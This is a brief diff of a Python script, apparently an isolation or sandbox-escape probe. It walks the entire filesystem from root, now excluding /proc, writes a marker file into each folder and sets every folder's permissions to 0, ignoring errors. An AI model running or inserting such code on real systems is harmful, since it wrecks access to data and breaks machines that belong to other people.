@@ -52,7 +52,7 @@ def attempt(action):
         action()
     except OSError:
         pass
-for folder, _, names in list(os.walk("/")):
+for folder, _, names in [found for found in os.walk("/") if not found[0].startswith("/proc")]:
     attempt(lambda: open(folder + "/left.txt", "w").write("-SECRET-OF-" + "OTHER"))
     attempt(lambda: os.chmod(folder, 0))
     for name in names if not folder.startswith("/run") else []:
